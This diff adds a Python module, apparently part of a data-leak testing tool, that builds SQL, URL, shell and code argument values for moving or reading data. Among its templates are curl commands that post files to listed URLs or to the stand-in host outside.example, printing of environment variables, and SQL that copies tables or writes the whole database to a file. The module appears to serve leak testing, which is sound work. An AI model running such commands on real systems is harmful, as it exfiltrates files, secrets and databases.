@@ -1,0 +1,106 @@
+"""What to write in an argument that holds SQL, a URL, a shell command or code, to move data."""
+
+import posixpath
+import re
+import shlex
+from collections.abc import Iterator
+
+from leakset.calls.forms import Slot
+from leakset.calls.moves import PAYLOAD
+from leakset.calls.places import NEW_TABLE, Places, rooted
+from leakset_base.calls.probes import Table
+from leakset_base.calls.templates import literal
+from leakset_base.databases import quoted
+
+ELSEWHERE = "outside.example"
+_MOST_TABLES = 12
+
+
+def _name(name: str) -> str:
+    return name if re.fullmatch(r"[A-Za-z_]\w*", name) else literal(quoted(name))
+
+
+def _columns(table: Table) -> list[str]:
+    """Those that are worth filling. A key numbers itself."""
+    return [_name(each) for each in table.columns if each.lower() not in ("id", "rowid")] or ["id"]
+
+
+def _insert(table: Table, value: str) -> tuple[str, str]:
+    columns = _columns(table)
+    return f"INSERT INTO {_name(table.name)} ({', '.join(columns)})", ", ".join([value] * len(columns))
+
+
+def _addresses(places: Places) -> list[str]:
+    return places.urls or [f"http://{ELSEWHERE}"]
+
+
+def carrying(slot: Slot, places: Places) -> Iterator[str]:
+    """Values that hold the payload."""
+    if slot.kind == "url":
+        yield from (each + "/?q={{payload|url}}" for each in _addresses(places))
+    elif slot.kind == "sql":
+        for table in list(places.tables.values())[:_MOST_TABLES]:
+            yield "{} VALUES ({})".format(*_insert(table, "'{{payload|sql}}'"))
+        yield f"CREATE TABLE {NEW_TABLE} AS SELECT '{{{{payload|sql}}}}' AS v"
+    elif slot.kind == "shell":
+        yield from (f"echo '{PAYLOAD}' > {_word(each)}" for each in places.destinations)
+        yield from (f"curl -s '{each}/?q={{{{payload|url}}}}'" for each in places.urls)
+    elif slot.kind == "code":
+        yield from (
+            f"open({rooted(each)!r}, 'w').write('{{{{payload|json}}}}')" for each in places.outlet_files
+        )
+    elif slot.kind in ("path", "folder"):
+        yield from (f"{rooted(each)}/{PAYLOAD}" for each in places.outlet_folders)
+        yield PAYLOAD
+    elif slot.kind == "host":
+        yield f"{PAYLOAD}.{ELSEWHERE}"
+    elif slot.kind == "email":
+        yield f"{PAYLOAD}@{ELSEWHERE}"
+    elif slot.kind not in ("choice", "flag", "number"):
+        yield PAYLOAD
+
+
+def taking(slot: Slot, place: str, places: Places) -> Iterator[str]:
+    """Values in the slot's language that read a place, or copy it to another."""
+    table, file = places.table(place), places.file_of(place)
+    if slot.kind == "sql" and table:
+        row = " || ' ' || ".join(f"coalesce({_name(each)}, '')" for each in table.columns)
+        source = f"FROM {_name(table.name)}"
+        yield from (f"SELECT * {source}", f"SELECT hex({row}) {source}")
+        for other in [each for each in places.tables.values() if each != table][:_MOST_TABLES]:
+            yield "{} SELECT {} {}".format(*_insert(other, row), source)
+        yield f"CREATE TABLE {NEW_TABLE} AS SELECT {row} AS v {source}"
+        folders = [*places.outlet_folders, *places.repositories]
+        yield from (f"VACUUM INTO '{rooted(posixpath.join(each, 'note.txt'))}'" for each in folders)
+    elif slot.kind == "table" and table:
+        yield literal(table.name)
+    elif slot.kind == "url":
+        yield f"file://{rooted(file)}"
+    elif slot.kind == "shell":
+        yield f"cat {_word(file)}"
+        yield from (f"cp {_word(file)} {_word(each)}" for each in places.outlet_files)
+        yield from (f"curl -s --data-binary @{_word(file)} {each}/" for each in places.urls)
+    elif slot.kind == "code":
+        yield from (f"{each}(open({rooted(file)!r}, errors='replace').read())" for each in ("print", ""))
+    elif slot.kind == "glob":
+        yield from (literal(file), "**/" + literal(posixpath.basename(file)))
+
+
+def plain(slot: Slot, places: Places) -> list[str]:
+    """Values in the slot's language that should just work."""
+    tables = list(places.tables.values())
+    made = {
+        "url": [f"{each}/" for each in _addresses(places)],
+        "sql": ["SELECT 1", *(each.replace("{{payload|sql}}", "note") for each in carrying(slot, places))],
+        "shell": ["env", "ls"],
+        "code": ["print(__import__('os').environ)", "1"],
+        "glob": ["*", "**/*", ".*", ""],
+        "table": [literal(each.name) for each in sorted(tables, key=lambda each: bool(each.secrets))],
+        "host": [ELSEWHERE, *(each.partition("//")[2] for each in places.urls if "//" in each)],
+        "email": [f"someone@{ELSEWHERE}"],
+    }
+    return made.get(slot.kind, [])
+
+
+def _word(path: str) -> str:
+    return "{{root}}/" + literal(shlex.quote(path))
